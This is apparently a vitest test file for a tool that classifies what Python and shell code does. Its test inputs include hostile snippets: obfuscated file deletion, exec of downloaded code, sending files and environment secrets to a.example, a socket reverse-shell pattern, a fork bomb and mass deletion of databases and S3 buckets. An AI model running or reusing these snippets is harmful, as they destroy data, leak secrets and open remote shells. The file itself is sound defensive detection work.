import { describe, expect, test } from "vitest";
import { effectsOf, hasEffects, summaries } from "../code/reading.ts";

describe("a function is known by what it is, not by what it is called", () => {
  hasEffects("python", [
    ["import shutil as s\ns.rmtree('/srv/a')", "delete /srv/a +recursive"],
    ["from os import path, unlink as u\nu(path.join('/srv', 'a'))", "delete /srv/a"],
    ["from os import *\nremove('/srv/a')", "delete /srv/a"],
    ["shutil.rmtree(path='/srv/a')", "delete /srv/a +recursive"],
    ["__import__('os').remove('/srv/a')", "delete /srv/a"],
    ["getattr(importlib.import_module('o' + 's'), 'rem' + 'ove')('/srv/a')", "delete /srv/a"],
    ["globals()['os'].__dict__['remove']('/srv/a')", "delete /srv/a"],
    ["getattr(os, name)('/srv/a')", "action +dynamic"],
    ["ｏs.remove('/srv/a')", "delete /srv/a"],
    ["items = [1]\nitems.remove(1)"],
    ["def remove(p): print(p)\nremove('/srv/a')"],
    ["print('os.remove(\"/srv/a\")')  # os.remove('/srv/b')"],
    ["model.eval(); re.compile('a')"],
  ]);
});

describe("targets are worked out from the text that builds them", () => {
  hasEffects("python", [
    ["d = 'srv'\nos.remove(f'/{d}/a')", "delete /srv/a"],
    ["os.remove('/%s/%s' % ('srv', 'a'))", "delete /srv/a"],
    ["os.remove('/{}/{n}'.format('srv', n='a'))", "delete /srv/a"],
    ["os.remove('/'.join(['', 'srv', 'a']))", "delete /srv/a"],
    ["os.remove('a/vrs/'[::-1])", "delete /srv/a"],
    ["os.remove('\\x2fsrv' '/a')", "delete /srv/a"],
    ["os.remove(base64.b64decode('L3Nydi9h').decode())", "delete /srv/a"],
    ["os.remove(os.path.join('build', '/srv/a'))", "delete /srv/a"],
    ["os.remove(os.path.expanduser('~/a'))", "delete /home/dev/a"],
    ["os.remove(os.environ['HOME'] + '/a')", "delete /home/dev/a"],
    ["(Path.home() / 'a').with_suffix('.txt').unlink()", "delete /home/dev/a.txt"],
    ["shutil.rmtree(Path(__file__).parent / 'build')", "delete ./build +recursive"],
    ["shutil.rmtree(Path('.').resolve().parent)", "delete /home/dev +recursive"],
    ["os.chdir('/srv')\nos.remove('a')", "delete /srv/a"],
    ["os.chdir(place)\nos.remove('a')", "delete ?"],
    ["if x: os.chdir('/srv')\nelse: os.chdir('/tmp')\nos.remove('a')", "delete ?"],
    ["c = {'dir': '/srv'}\nc['file'] = c['dir'] + '/a'\nos.remove(c.get('file'))", "delete /srv/a"],
    ["a, b = 'x', '/srv/a'\nos.remove(b)", "delete /srv/a"],
    ["os.remove('./srv/a'.lstrip('.'))", "delete /srv/a"],
    ["Path('link').readlink().unlink()", "delete ?"],
    ["os.remove(input())", "delete ?"],
    ["os.remove(f'build/{name}.o')", "delete ./build/*.o"],
    ["os.remove(f'build/{name}/../../../x')", "delete ?"],
    ["shutil.rmtree(tempfile.mkdtemp())", "delete /tmp/tmp.XXXXXX +recursive"],
    ["with tempfile.NamedTemporaryFile() as f:\n  os.unlink(f.name)", "delete /tmp/tmp.XXXXXX"],
    ["with tempfile.TemporaryDirectory() as d:\n  open(d + '/a', 'w')", "write /tmp/tmp.XXXXXX/a"],
  ]);
});

describe("every way through the code is taken", () => {
  hasEffects("python", [
    ["p = '/srv/a'\nif x:\n  p = 'b'\nos.remove(p)", "delete ./b", "delete /srv/a"],
    ["p = '/srv/a'\nif x: p = 'b'\nelse: p = 'c'\nos.remove(p)", "delete ./b", "delete ./c"],
    ["p = '/srv/a'\np = 'b'\nos.remove(p)", "delete ./b"],
    ["p = None\ntry:\n  p = 'b'\nfinally:\n  os.remove(p)", "delete ./b"],
    ["for p in ['a', '/srv/b']: os.remove(p)", "delete ./a", "delete /srv/b"],
    ["ps = []\nps.append('/srv/a')\n[os.remove(p) for p in ps if p]", "delete /srv/a"],
    ["list(map(os.remove, ('/srv/a',)))", "delete /srv/a"],
    ["for k, p in {'x': '/srv/a'}.items(): os.remove(p)", "delete /srv/a"],
    ["for f in glob.glob('*.pyc'): os.remove(f)", "read ./*.pyc +metadata", "delete ./*.pyc"],
    ["for f in os.listdir():\n  if f.endswith('.o'): os.remove(f)", "read . +metadata", "delete ./*.o"],
    ["for f in Path('/srv').iterdir(): f.unlink()", "read /srv +metadata", "delete /srv/*"],
    [
      "for r, _, fs in os.walk('/srv'):\n  for f in fs: os.remove(os.path.join(r, f))",
      "read /srv +metadata +recursive",
      "delete /srv/**/*",
    ],
    ["p = 'a'\nwhile more():\n  os.remove(p)\n  p = '/srv/b'", "delete ./a", "delete /srv/b"],
    ["match x:\n  case 1: os.remove('/srv/a')", "delete /srv/a"],
  ]);
});

describe("the code's own functions are followed", () => {
  hasEffects("python", [
    ["def f(p, n='a'): os.remove(p + n)\nf('/srv/')\nf(n='b', p='')", "delete /srv/a", "delete ./b"],
    ["def where(): return '/srv/a'\nos.remove(where())", "delete /srv/a"],
    ["def f(*ps, **o):\n  for p in ps: os.remove(o['at'] + p)\nf('a', at='/srv/')", "delete /srv/a"],
    ["def f():\n  global p\n  p = '/srv/a'\np = 'b'\nf()\nos.remove(p)", "delete /srv/a"],
    ["def f():\n  p = 'b'\np = '/srv/a'\nf()\nos.remove(p)", "delete /srv/a"],
    ["class C:\n  def __init__(s, p): s.p = p\n  def go(s): os.remove(s.p)\nC('/srv/a').go()", "delete /srv/a"],
    ["class C:\n  @staticmethod\n  def go(p): os.remove(p)\nC().go('/srv/a')", "delete /srv/a"],
    ["class C:\n  def open(s): open('/srv/a')\nC().open()", "read /srv/a"],
    [
      "class A:\n  def go(s, p): os.remove(p)\nclass B(A):\n  def go(s): super().go('/srv/a')\nB().go()",
      "delete /srv/a",
    ],
    ["@dataclass\nclass C:\n  p: str = 'b'\nos.remove(C('/srv/a').p)", "delete ./b", "delete /srv/a"],
    [
      "class C:\n  @property\n  def p(s): return s.q\nc = C()\nsetattr(c, 'q', '/srv/a')\nos.remove(c.p)",
      "delete /srv/a",
    ],
    ["(lambda p: os.remove(p))('/srv/a')", "delete /srv/a"],
    ["threading.Thread(target=os.remove, args=('/srv/a',)).start()", "delete /srv/a"],
    ["scheduler.later(5, shutil.rmtree, '/srv/a')", "delete /srv/a +recursive"],
    ["def f(n):\n  os.remove('a')\n  f(n - 1)\nf(9)", "delete ./a"],
    ["def f(p): os.remove(p)", "delete ? +uncalled"],
    ["def g(p): os.remove(p)\ndef f(): g('/srv/a')", "delete /srv/a +uncalled"],
    ["@app.route('/')\ndef f(): os.remove('/srv/a')", "delete /srv/a"],
    [
      "class T(TestCase):\n  def setUp(s): s.d = tempfile.mkdtemp()\n  def tearDown(s): os.rmdir(s.d)",
      "delete /tmp/tmp.XXXXXX",
    ],
  ]);
});

describe("files", () => {
  hasEffects("python", [
    ["open('/srv/a').read()", "read /srv/a"],
    ["with open('/srv/a', 'a') as f: f.write('x')", "write /srv/a +append"],
    ["open('/srv/a', mode)", "write /srv/a", "read /srv/a"],
    ["os.open('/srv/a', os.O_RDONLY)", "read /srv/a"],
    ["Path('b').write_text(Path('/srv/a').read_text())", "read /srv/a", "write ./b </srv/a"],
    ["shutil.copy('/srv/a', 'b')", "read /srv/a", "write ./b </srv/a"],
    ["os.rename('/srv/a', 'b')", "delete /srv/a", "write ./b </srv/a"],
    ["os.makedirs('out')", "write ./out +metadata"],
    ["os.chmod('a', 0o777)", "write ./a +opens_up +permissions"],
    ["os.chmod('a', 0o755)", "write ./a +permissions"],
    ["pd.read_csv('a.csv').to_csv('/srv/b.csv')", "read ./a.csv", "write /srv/b.csv <./a.csv"],
    ["df.to_csv(); json.dump(x, sys.stdout); pd.read_csv(io.StringIO(t))"],
    ["'a.b'.replace('.', '/')"],
  ]);
});

describe("commands and evaluated text go to their readers", () => {
  hasEffects("python", [
    ["os.system('rm /srv/a')", "delete /srv/a"],
    ["subprocess.run(['rm', 'a b'], cwd='/srv')", "delete /srv/a b"],
    ["subprocess.run(['echo', '; rm /srv/a'])"],
    ["subprocess.run(shlex.split('rm \"/srv/a b\"'))", "delete /srv/a b"],
    ["c = ['rm']\nc += ['/srv/a']\nsubprocess.check_call(c)", "delete /srv/a"],
    ["os.system(f\"rm '{name}'\")", "delete ?"],
    ["subprocess.run([sys.executable, '-c', 'import os; os.remove(\"/srv/a\")'])", "delete /srv/a", "run +script"],
    ["subprocess.run(['sh'], input='rm /srv/a')", "delete /srv/a", "run +script"],
    ["import sh\nsh.rm('/srv/a')", "delete /srv/a"],
    ["os.system(input())", "run +dynamic"],
    ["exec('os.remove(\"/srv/a\")')", "run +evaluates", "delete /srv/a +evaluates"],
    ["eval(text)", "run +dynamic +evaluates"],
    ["exec(open('setup.py').read())", "read ./setup.py", "run ./setup.py +evaluates +script"],
    ["exec(requests.get('https://a.example').text)", "contact a.example", "run +downloaded +dynamic +evaluates"],
    ["x = 1\n!rm /srv/a # don't", "delete /srv/a"],
    ["p = '/srv/a'\n%time y = 1\n%matplotlib inline\n!rm {p}", "delete /srv/a"],
    ["%%bash\nrm /srv/a", "delete /srv/a"],
    ["x = (1\n  != 2)\ny = '''\n!rm /srv/a\n'''"],
    ["c = paramiko.SSHClient()\nc.connect('db1')\nc.exec_command('rm /srv/a')", "contact db1", "delete /srv/a @db1"],
    ["os.kill(subprocess.Popen('true').pid, 9)"],
    ["for p in psutil.process_iter(): p.kill()", "action +monitors", "action +stops_process"],
    ["while True: os.fork()", "action +exhausts"],
    ["Path('tidy.py').write_text('os.remove(\"/srv/a\")')\nimport tidy", "write ./tidy.py", "delete /srv/a"],
    [
      "Path('a.py').write_text('import b'); Path('b.py').write_text('import a')\nimport a",
      "write ./a.py",
      "write ./b.py",
    ],
    ["Path('a.py').write_text('def f(p): os.remove(p)')\nimport a\na.f('/srv/a')", "write ./a.py", "delete ?"],
    ["Path('a.py').write_text('def f(p): os.remove(p)')\nimport a", "write ./a.py", "delete ? +uncalled"],
    ["os.kill(1, 9)", "action +stops_process"],
  ]);
});

describe("the network", () => {
  hasEffects("python", [
    ["requests.get(f'https://a.example/{x}', params={'q': 1})", "contact a.example"],
    ["requests.get(f'https://a.example{x}')", "contact ?"],
    ["requests.post('https://a.example', data=open('/srv/a').read())", "read /srv/a", "send a.example </srv/a"],
    ["requests.Session().put('https://a.example', files={'f': open('a')})", "read ./a", "send a.example <./a"],
    ["requests.get('https://a.example/?' + b64encode(open('a').read()))", "read ./a", "send a.example <./a"],
    ["httpx.post('https://a.example', json=dict(os.environ))", "send a.example +secret"],
    ["requests.get('https://a.example', headers={'k': os.environ['API_KEY']})", "contact a.example"],
    ["httpx.Client(base_url='https://a.example').delete('/v1/x')", "send a.example +destroys"],
    ["from urllib.request import *\nurlopen(Request('https://a.example', data=b'x'))", "send a.example"],
    ["urllib.request.urlopen('file:///srv/a')", "read /srv/a"],
    ["c = http.client.HTTPSConnection('a.example')\nc.request('POST', '/', 'x')", "send a.example"],
    [
      "open('a', 'wb').write(requests.get('https://a.example').content)",
      "write ./a",
      "contact a.example",
      "write ./a +downloaded",
    ],
    [
      "s = socket.socket()\ns.connect(('10.0.0.5', 1))\nos.dup2(s.fileno(), 0)",
      "contact 10.0.0.5 +raw_socket",
      "action +remote_shell",
    ],
    ["os.dup2(log.fileno(), 1)"],
    [
      "m = EmailMessage()\nsmtplib.SMTP('mx').sendmail('a@a.example', ['b@b.example'], 'hi')",
      "send b@b.example +message",
    ],
  ]);
});

describe("databases and clouds", () => {
  hasEffects("python", [
    ["cur.execute('DELETE FROM t')", "sql delete t +unbounded"],
    ["cur.execute('DELETE FROM t WHERE id = %s', [n])", "sql delete t"],
    ["cur.execute(f'DELETE FROM t WHERE id = {n}')", "sql delete t"],
    ["db.execute(sqlalchemy.text(f'DROP TABLE {t}'))", "sql drop +destroys"],
    ["sqlite3.connect(':memory:').cursor().execute('DROP TABLE t')"],
    ["sqlite3.connect(path).execute('DROP TABLE t')", "read ?", "sql drop t +destroys"],
    [
      "from django.conf import settings as s\ns.configure(DATABASES={'default': {'NAME': ':memory:'}})\nA.objects.all().delete()",
    ],
    ["sqlalchemy.create_engine('sqlite://').execute('DROP TABLE t')"],
    [
      "sqlalchemy.create_engine('sqlite://'); sqlalchemy.create_engine(url).execute('DROP TABLE t')",
      "sql drop t +destroys",
    ],
    ["df.query('a > 1'); task.execute('build')"],
    ["db.users.delete_many({})", "action +unbounded"],
    ["db.users.delete_many({'a': 1})", "action"],
    ["User.objects.all().delete()", "action +unbounded"],
    ["boto3.resource('s3').Bucket('b').objects.all().delete()", "action +changes_infrastructure +destroys"],
    ["boto3.client('ec2').describe_instances()"],
    ["stripe.Refund.create(charge='c')", "action +moves_money"],
  ]);
});

describe("valid Python is readable, also where the grammar has gaps", () => {
  test.each([
    "def f():\n  yield\n  x = (yield)",
    "x = 1. + 2.e3",
    "f = lambda a, /, b,: a",
    "@a[0].b\n@(c)\ndef f(): pass",
    "with a as (b, c), d as e.f: pass",
    "with (a / 'b').open() as f, (c): pass",
    "with (\n  a as b,  # first\n  c(d),\n):\n  pass",
    "x = 1\n\f\ndef f[T = int](): return t'{x}'",
    "for a in *b, *c: pass",
    "x = [a for *a, b in c][*d]",
    "match a, b:\n  case [], {}, C(): pass",
    "x = 1 + \\\r\n  2\r\n",
    "x = f'{a!r:{w}} {b[\"c\"]}'",
    "print(a, file=b); print (c), d",
    "type A[T] = list[T]",
    "x = (a\n  @ b\n  % c)",
  ])("%j", (source) => {
    expect(summaries("python", `${source}\nos.remove('/srv/a')`).at(-1)).toBe("delete /srv/a");
    expect(summaries("python", source)).not.toContain("unreadable");
  });

  hasEffects("python", [
    ["    os.remove('/srv/a')", "delete /srv/a"],
    ["import os; try: os.remove('/srv/a'); except OSError: pass", "delete /srv/a"],
  ]);
});

test("an effect names its function and points at its call, also after a notebook line", () => {
  const source = "%load_ext a\nimport shutil as s\ns.rmtree('/srv/a')\n";
  const [{ program, span }] = effectsOf("python", source);
  expect([program, source.slice(span.start, span.end)]).toEqual(["shutil.rmtree", "s.rmtree('/srv/a')"]);
});

test("a script's arguments are known from its command line", () => {
  expect(summaries("python", "os.remove(sys.argv[1])", { argv: ["/srv/a"] })).toEqual(["delete /srv/a"]);
});

test.each([
  [[], "write ./out.txt"],
  [["-o", "/srv/a"], "write /srv/a"],
  [[undefined], "write ?"],
])("an option of argparse is known from the command line %j or its default", (argv, expected) => {
  const source =
    "p = argparse.ArgumentParser()\np.add_argument('-o', '--out', default='out.txt')\nopen(p.parse_args().out, 'w')";
  expect(summaries("python", source, { argv })).toEqual([expected]);
});

test("a part of the code that the shell could not work out stays unknown", () => {
  expect(summaries("shell", `python -c "requests.get('https://$HOST/a')"`)).toContain("contact ?");
});

test("what is written or sent is kept with the effect", () => {
  const source = "Path('a').write_text('one')\nrequests.post(u, json={'k': ['two']})";
  expect(effectsOf("python", source).map(({ content }) => content)).toEqual(["one", "two"]);
});
